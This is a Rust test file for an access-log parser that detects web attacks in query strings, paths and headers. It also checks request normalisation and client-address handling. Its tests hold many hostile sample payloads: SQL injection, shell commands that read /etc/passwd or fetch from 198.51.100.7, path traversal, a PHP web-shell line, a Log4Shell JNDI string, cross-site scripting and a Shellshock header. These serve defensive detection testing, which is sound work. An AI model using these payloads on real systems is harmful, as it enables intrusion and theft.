use percent_encoding::{NON_ALPHANUMERIC, utf8_percent_encode};
use stair_types::facts::WebAttack::{self, *};
use stair_types::facts::{Activity, Parameter, Shape};

use crate::support::*;

fn format_access_line(target: &str, rest: &str) -> String {
    format!("203.0.113.9 - - [02/Mar/2026:08:14:07 +0000] \"GET {target} HTTP/1.1\" 200 5 {rest}")
}

fn parse_request(target: &str) -> (String, Vec<Parameter>) {
    match parse_single_behaviour(&format_access_line(target, "")).what.activity {
        Activity::Request { path, parameters, .. } => (path, parameters),
        other => panic!("{other:?}"),
    }
}

fn detect_attack(target: &str) -> Option<WebAttack> {
    parse_request(target).1.iter().find_map(|parameter| parameter.attack)
}

fn encode_value(value: &str) -> String {
    utf8_percent_encode(value, NON_ALPHANUMERIC).to_string()
}

#[test]
fn attacks_are_recognised_however_they_are_encoded() {
    let attacks: [(WebAttack, &[&str]); 6] = [
        (
            SqlInjection,
            &[
                "1' OR '1'='1",
                "1 or 1=1",
                "admin'-- -",
                "admin'#",
                "-1 UNION SELECT name,pass FROM users",
                "1/**/uNiOn/**/aLl/**/SeLeCt/**/1,2",
                "1 /*!50000union*/ /*!select*/ null",
                "0\nunion\nselect\n1,2",
                "1) AND SLEEP(5)",
                "1;DROP TABLE users",
                "x' AND (SELECT 1 FROM t)>0--",
                "1' ORDER BY 3--",
                "1'||'a'='a",
                "1 AND substr(pass,1,1)='a'",
                "0 union(select(1),(2))",
                "\" or \"\"=\"",
                "1 OR 2>1",
                "' or true--",
            ],
        ),
        (
            CommandInjection,
            &[
                "127.0.0.1;id",
                "127.0.0.1 && cat /etc/passwd",
                "a|whoami",
                "8.8.8.8|id",
                "$(curl http://198.51.100.7/a)",
                "`id`",
                "a\nuname -a",
                "a;cat${IFS}/etc/passwd",
                "a;c'a't /etc/hosts",
                "a; echo x > /tmp/y",
                "a;/tmp/x.sh",
                "a || sleep 5",
            ],
        ),
        (
            ShellCommand,
            &[
                "cat /etc/passwd",
                "ls -la",
                "whoami",
                "id;uname -a",
                "wget http://198.51.100.7/a",
                "cat config.php",
                "echo a > b",
                "crontab -l",
            ],
        ),
        (
            PathTraversal,
            &[
                "../../etc/passwd",
                "....//....//etc/passwd",
                "..\\..\\win.ini",
                "/etc/passwd",
                "php://filter/resource=a",
                "../config.php",
            ],
        ),
        (
            CodeInjection,
            &[
                "<?php system($_GET[0]);",
                "${jndi:ldap://198.51.100.7/a}",
                "{{7*7}}",
                "system('id');",
                "http://198.51.100.7/a.txt?",
            ],
        ),
        (CrossSiteScripting, &["<script>alert(1)</script>", "<img src=x onerror=alert(1)>", "&#60;svg/onload=a()>"]),
    ];
    for (expected, values) in attacks {
        for value in values {
            let every_byte: String = value.bytes().map(|byte| format!("%{byte:02x}")).collect();
            for encoding in [
                encode_value(value),
                encode_value(value).replace("%20", "+"),
                encode_value(&encode_value(value)),
                every_byte,
            ] {
                assert_eq!(detect_attack(&format!("/a.php?v={encoding}")), Some(expected), "{value} as {encoding}");
            }
        }
    }
}

#[test]
fn commands_are_found_in_base64_in_hexadecimal_and_under_a_shells_parameter() {
    for query in ["k=Y2F0IC9ldGMvcGFzc3dk", "k=636174202f6574632f706173737764", "cmd=id", "c=aWQ%3D"] {
        assert_eq!(detect_attack(&format!("/a.php?{query}")), Some(ShellCommand), "{query}");
    }
}

#[test]
fn attacks_in_the_path_in_a_header_and_behind_padding_are_found() {
    assert_eq!(detect_attack("/cgi-bin/.%2e/.%2e/bin/sh"), Some(PathTraversal));
    assert_eq!(detect_attack(r"/a.php?v=1\x27 or 1=1"), Some(SqlInjection));
    let padding: String = (0..100).map(|index| format!("a{index}=1&")).collect();
    assert_eq!(detect_attack(&format!("/a.php?{padding}z=1+or+1=1")), Some(SqlInjection));
    assert_eq!(
        parse_single_behaviour(&format_access_line("/", r#""-" "() { :;}; /bin/true""#)).what.technique.as_deref(),
        Some("T1190")
    );
}

#[test]
fn benign_parameter_values_are_not_flagged() {
    let benign_values = [
        "O'Brien",
        "rock 'n' roll",
        "cat food",
        "union select committee",
        "black or white",
        "tom & jerry",
        "salt; pepper",
        "id",
        "27\" monitor",
        "select a size from the list",
        "2 or 3 bedrooms",
        "it's 5 or more",
        "https://shop.example/a?b=c",
        "100% wool",
        "1,2,3",
        "wait... what",
        "drop table lamp",
        "C# in depth",
        "kids' shoes and socks",
        "dog & cat",
        "sleep mask",
        "a|b|c",
        "name|id",
        "order by phone",
        "Grüße",
        "head & shoulders",
        "9f86d081884c7d659a2feaa0c55ad015",
        "/account/orders",
        "type 2 diabetes",
        "more 4 you",
        "{\"page\":2}",
    ];
    for value in benign_values {
        assert_eq!(detect_attack(&format!("/a.php?v={}", encode_value(value))), None, "{value}");
    }
    assert_eq!(detect_attack("/search?q=ls+-la"), None);
}

#[test]
fn value_has_the_narrowest_matching_shape() {
    let shapes = [
        ("", Shape::Number),
        ("42", Shape::Number),
        ("a.b-c@d", Shape::Word),
        ("docs/a.pdf", Shape::Path),
        ("O'Brien, Zoë", Shape::Text),
        ("-rf", Shape::Anything),
        ("a/../b", Shape::Anything),
        ("'a'", Shape::Anything),
    ];
    for (value, shape) in shapes {
        assert_eq!(parse_request(&format!("/a?v={}", encode_value(value))).1[0].shape, shape, "{value}");
    }
}

#[test]
fn equivalent_request_targets_normalize_to_one_path() {
    for target in ["/shop/item.php", "//shop/./item.php", "/shop/x/../%69tem.php", "http://shop.example/shop/item.php"]
    {
        assert_eq!(parse_request(target).0, "/shop/item.php");
    }
}

#[test]
fn client_is_the_last_external_forwarded_address() {
    let headers = [
        ("-", "203.0.113.9", ""),
        ("198.51.100.7", "198.51.100.7", "203.0.113.9"),
        ("192.0.2.1, 198.51.100.7", "198.51.100.7", "203.0.113.9"),
        ("192.0.2.1, nonsense, 198.51.100.7:4000, 10.0.0.4", "198.51.100.7", "10.0.0.4 203.0.113.9"),
    ];
    for (header, client, relays) in headers {
        let observation = parse_single_behaviour(&format_access_line("/", &format!(r#""-" "curl" "{header}""#))).what;
        let found: Vec<_> = observation.relays.iter().map(ToString::to_string).collect();
        assert_eq!((format_machine(&observation.remote).as_str(), found.join(" ").as_str()), (client, relays));
    }
}

#[test]
fn a_user_name_or_agent_cannot_forge_the_request_or_the_client() {
    let forged = r#"203.0.113.9 - x [01/Jan/2020:00:00:00 +0000] \"GET /other HTTP/1.1\" 200 1 [02/Mar/2026:08:14:07 +0000] "GET /real HTTP/1.1" 401 5 "-" "a\" \"10.0.0.1""#;
    let behaviour = parse_single_behaviour(forged);
    assert!(matches!(&behaviour.what.activity, Activity::Request { path, status: 401, .. } if path == "/real"));
    assert_eq!(
        (format_machine(&behaviour.what.remote).as_str(), behaviour.get_first_time()),
        ("203.0.113.9", "2026-03-02T08:14:07Z".parse().ok())
    );
}
